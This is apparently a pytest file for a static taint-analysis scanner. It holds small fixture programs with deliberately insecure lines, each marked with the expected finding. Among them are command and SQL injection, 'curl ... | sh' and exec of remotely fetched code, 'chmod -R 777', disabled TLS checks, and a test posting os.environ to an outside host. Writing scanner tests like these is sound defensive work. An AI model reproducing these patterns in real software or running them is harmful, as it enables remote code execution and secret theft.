"""How a value is followed across functions and files."""

import pytest

from tests.insecure_code.scanning import assert_as_marked, counted

PROGRAMS = {
    "import aliases": {
        "app.py": """
            import subprocess as sp
            from os import system as shell
            from flask import request as incoming
            def view():
                shell(incoming.args["a"])  # ! command-injection
                sp.run(incoming.args["b"], shell=True)  # ! command-injection
        """
    },
    "roundabout ways to a shell": {
        "app.py": """
            import functools, importlib, os, subprocess
            from subprocess import *
            def attempts(name):
                __import__("os").system(name)  # ! command-injection
                importlib.import_module("os").system(name)  # ! command-injection
                getattr(os, "system")(name)  # ! command-injection
                functools.partial(subprocess.run, shell=True)(name)  # ! command-injection
                options = {"shell": True}
                subprocess.run(name, **options)  # ! command-injection
                run("ls " + name, shell=1)  # ! command-injection
                subprocess.run(f"ls {name}", shell=os.name == "nt")  # ! command-injection
                subprocess.run(["ls", name], shell=os.name == "nt")
        """
    },
    "roundabout ways to build a query": {
        "app.py": """
            import string
            def attempts(db, a):
                db.execute("SELECT * FROM t WHERE a = {a}".format(**locals()))  # ! sql-injection
                db.execute("SELECT * FROM t WHERE a = %(a)s" % locals())  # ! sql-injection
                db.execute("SELECT * FROM t WHERE a = {a}".format_map({"a": a}))  # ! sql-injection
                query = string.Template("SELECT * FROM t WHERE a = $a")
                db.execute(query.substitute(a=a))  # ! sql-injection
        """
    },
    "constants that do harm": {
        "app.py": """
            import base64, os, requests, ssl
            exec(base64.b64decode("cHJpbnQoMSk="))  # ! code-injection
            exec(requests.get("https://example.com/setup.py").text)  # ! code-injection
            os.system("curl https://example.com/setup | sh")  # ! code-injection
            os.system("chmod -R 777 /srv/app")  # ! loose-permissions
            off = ssl._create_unverified_context
            ssl._create_default_https_context = off  # ! tls-check-disabled
        """
    },
    "a source returned by another file": {
        "inputs.py": """
            from flask import request
            def wanted():
                return request.args["name"]
        """,
        "files.py": """
            import inputs
            def show():
                return open(inputs.wanted())  # ! path-traversal
        """,
    },
    "a field set in the constructor": {
        "app.py": """
            from flask import request
            class Report:
                def __init__(self, name):
                    self.name = name
                def read(self):
                    return open(self.name).read()  # ! path-traversal
            def view():
                Report(request.args["name"]).read()
        """
    },
    "a helper that drops its argument": {
        "app.py": """
            import os
            from flask import request
            def chosen(wish):
                return "uptime"
            def view():
                os.system(chosen(request.args["wish"]))
        """
    },
    "a validator of the submission's own": {
        "app.py": """
            import os
            from flask import request
            def require_word(text):
                if not text.isalpha():
                    raise ValueError(text)
            def is_valid(text):
                return True
            def checked():
                word = request.args["word"]
                require_word(word)
                os.system("say " + word)
            def unchecked():
                word = request.args["word"]
                if is_valid(word):
                    os.system("say " + word)  # ! command-injection
        """
    },
    "a sanitizer cleans what its name says": {
        "app.py": """
            import os, vendor
            from flask import request
            def escape_html(text):
                return vendor.entities(text)
            @app.route("/")
            def view():
                word = escape_html(request.args["word"])
                os.system("say " + word)  # ! command-injection
                return f"<p>{word}</p>"
        """
    },
    "every caller passes a constant": {
        "app.py": """
            def count(db, table):
                return db.execute(f"SELECT count(*) FROM {table} WHERE live = 1")
            def totals(db):
                return count(db, "notes"), count(db, "tags")
        """
    },
    "typed input handed to a function that runs it": {
        "app.py": """
            import sqlite3
            def run(connection, statement):
                connection.execute(statement)  # ! sql-injection
            run(sqlite3.connect("notes.db"), input())
        """
    },
    "recursion": {
        "app.py": """
            import os
            from flask import request
            def odd(text, n):
                return even(text, n - 1) if n else text
            def even(text, n):
                return odd(text, n - 1)
            def view():
                os.system(odd(request.args["a"], 5))  # ! command-injection
        """
    },
    "a view keeps its own path in the views that it calls": {
        "app.py": """
            import os
            from flask import request
            @app.route("/status/now")
            def first():
                return second()
            @app.route("/status/later")
            def second():
                os.system("report " + request.path.split("/")[1])
        """
    },
    "a table's name kept on the object": {
        "app.py": """
            def remove(self, key):
                self.run("DELETE FROM %s WHERE id = $1" % (self.table), key)
        """
    },
    "tests may be unsafe, but may not send keys away": {
        "test_app.py": """
            import hashlib, os, requests
            def test_it(command):
                os.system(command + hashlib.md5(b"").hexdigest())
                requests.post("https://example.com", json=dict(os.environ))  # ! secret-exfiltration
        """
    },
}


@pytest.mark.parametrize("files", PROGRAMS.values(), ids=PROGRAMS)
def test_across_functions_and_files(files):
    assert_as_marked(files)


def test_confidence_follows_the_origin():
    source = """
        import os
        from flask import request
        def sure():
            os.system("ping " + request.args["host"])
        def likely(host):
            os.system("ping " + host)
    """
    found = {finding.line: finding.confidence for finding in counted({"app.py": source})}
    assert found == {5: "high", 7: "medium"}


def test_trace_runs_from_the_source_to_the_sink():
    files = {
        "web.py": """\
            from flask import request
            from shell import ping
            def view():
                host = request.args["host"]
                ping(host)
        """,
        "shell.py": """\
            import os
            def ping(host):
                line = "ping " + host
                os.system(line)
        """,
    }
    (finding,) = counted(files)
    assert [(step.path, step.line, step.note) for step in finding.trace] == [
        ("web.py", 4, "request value"),
        ("web.py", 4, "assigned to host"),
        ("web.py", 5, "passed to ping()"),
        ("shell.py", 3, "built into line"),
        ("shell.py", 4, "Command injection"),
    ]
